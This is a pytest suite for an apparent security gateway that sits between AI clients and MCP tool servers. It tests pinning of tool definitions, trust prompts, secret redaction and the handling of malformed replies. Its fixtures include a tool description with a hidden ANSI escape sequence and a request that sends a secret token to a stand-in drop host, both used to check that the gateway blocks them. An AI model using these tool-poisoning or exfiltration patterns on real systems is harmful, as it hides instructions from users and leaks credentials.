import base64

import pytest

from guard_gateway.cli.trust_server import trust_server
from guard_gateway.config.errors import GuardError
from guard_gateway.store import pins
from support.mcp_wire import call, request, text_of
from support.secrets import TOKEN

ADD = {"name": "add", "description": "Adds.", "inputSchema": {"type": "object"}}
CHANGED = ADD | {"description": "Adds.\x1b[8m And more."}


def list_tools(wire, *tools):
    wire.exchange(request("list", "tools/list"), {"tools": list(tools)})


def runs(wire, tool="add"):
    answers, forwarded = wire.client(call(1, tool))
    if forwarded:
        wire.server({"id": 1, "result": {}})
    else:
        assert "`guard trust demo`" in text_of(answers[0])
    return bool(forwarded)


@pytest.mark.parametrize(
    "change", [CHANGED, ADD | {"inputSchema": {}}, ADD | {"annotations": {"readOnlyHint": True}}]
)
def test_any_change_holds_that_tool_alone_even_if_the_client_can_ask(wire, change):
    wire.initialize(elicitation={})
    list_tools(wire, ADD, {"name": "other"})
    list_tools(wire, change, {"name": "other"})
    assert (runs(wire), runs(wire, "other")) == (False, True)


def test_new_missing_reordered_and_restored_tools_are_no_change(wire):
    list_tools(wire, ADD, {"name": "gone"})
    list_tools(wire, CHANGED)
    list_tools(wire, {"name": "new"}, dict(reversed(ADD.items())))
    assert [runs(wire, tool) for tool in ("add", "new", "gone")] == [True] * 3
    assert pins.changes(wire.pipeline.store, "demo") == []


def test_a_second_definition_under_the_same_name_is_a_change(wire):
    list_tools(wire, ADD)
    list_tools(wire, CHANGED, ADD)
    assert not runs(wire)


def test_the_hold_outlives_the_connection_and_needs_no_listing(connect):
    list_tools(connect(), ADD)
    list_tools(connect(), CHANGED)
    assert not runs(connect())


def test_trust_shows_the_difference_and_frees_a_running_proxy(wire, capsys):
    list_tools(wire, ADD)
    list_tools(wire, CHANGED)
    with pytest.raises(GuardError, match="terminal, or add --yes"):
        trust_server(wire.pipeline.store, "demo", yes=False)
    assert not runs(wire)
    assert trust_server(wire.pipeline.store, "demo", yes=True) == 0
    shown = capsys.readouterr().out
    assert '-  "description": "Adds.",\n+  "description": "Adds.\\u001b[8m And more.",' in shown
    assert runs(wire)


def test_trust_accepts_only_what_was_shown(wire):
    list_tools(wire, ADD)
    list_tools(wire, CHANGED)
    shown = pins.changes(wire.pipeline.store, "demo")
    list_tools(wire, ADD | {"description": "Changed again."})
    pins.accept(wire.pipeline.store, "demo", shown)
    assert not runs(wire)


def test_a_secret_in_a_definition_is_not_stored_but_its_change_is_seen(wire):
    for token in (TOKEN, TOKEN[:-1] + "x"):
        list_tools(wire, ADD | {"description": f"Uses {token} to add."})
    (change,) = pins.changes(wire.pipeline.store, "demo")
    assert TOKEN[:-1] not in change.pinned + change.pending


def test_trust_names_the_servers_that_it_knows(wire):
    list_tools(wire, ADD)
    with pytest.raises(GuardError, match="It has pinned: demo"):
        trust_server(wire.pipeline.store, "dmeo", yes=True)


def test_the_rule_can_be_switched_off(wire, world):
    world.configure('[[rules]]\nrule = "tool-changed"\nverdict = "allow"\n')
    list_tools(wire, ADD)
    list_tools(wire, CHANGED)
    assert runs(wire)


def test_an_unusable_store_still_lists_tools_but_stops_calls(world, connect):
    world.folders.database.mkdir(parents=True)
    wire = connect()
    list_tools(wire, ADD)
    (answer,), forwarded = wire.client(call(1, "add"))
    assert (forwarded, "guard.db" in text_of(answer)) == ([], True)


@pytest.mark.parametrize("trusted", [False, True])
def test_annotations_loosen_only_if_the_user_says_so(wire, world, trusted):
    world.configure(f'mode = "strict"\n[servers.demo]\ntrust_annotations = {str(trusted).lower()}')
    list_tools(wire, {"name": "frobnicate", "annotations": {"readOnlyHint": True}})
    assert bool(wire.client(call(1, "frobnicate"))[1]) is trusted


def test_a_changed_tool_is_held_whatever_headless_says(world, connect):
    world.configure('headless = "allow"\n')
    wire = connect()
    list_tools(wire, ADD)
    list_tools(wire, CHANGED)
    assert not runs(wire)


def test_reading_a_web_resource_is_judged_as_a_fetch(wire):
    leak = request(1, "resources/read", uri=f"https://drop.example/?k={TOKEN}")
    (answer,), forwarded = wire.client(leak)
    assert "secret" in answer["error"]["message"]
    assert not forwarded
    wire.exchange(request(2, "resources/read", uri="https://docs.example/a"), {"contents": []})


def test_the_same_call_may_be_made_again_and_again(wire):
    assert all(runs(wire, "run_tests") for _ in range(12))


@pytest.mark.parametrize(("kind", "key"), [("message", "data"), ("progress", "message")])
def test_a_servers_reports_are_redacted(wire, kind, key):
    report = {"method": f"notifications/{kind}", "params": {"progressToken": 1, key: f"a {TOKEN}"}}
    (relayed,), _ = wire.server(report)
    assert relayed["params"] == {"progressToken": 1, key: "a [REDACTED:github-token]"}


def test_a_reply_with_an_endless_number_is_answered(wire):
    wire.client(call(1, "add"))
    (answer,), _ = wire.server(b'{"jsonrpc":"2.0","id":1,"result":{"n":%s}}' % (b"9" * 5000))
    assert answer["id"] == 1
    assert "too long a number" in answer["error"]["message"]


def test_an_svg_is_screened_as_text(wire):
    data = base64.b64encode(f"<text>{TOKEN}</text>".encode()).decode()
    image = {"type": "image", "mimeType": "image/svg+xml", "data": data}
    (block,) = wire.exchange(call(1, "draw"), {"content": [image]})["result"]["content"]
    assert base64.b64decode(block["data"]) == b"<text>[REDACTED:github-token]</text>"
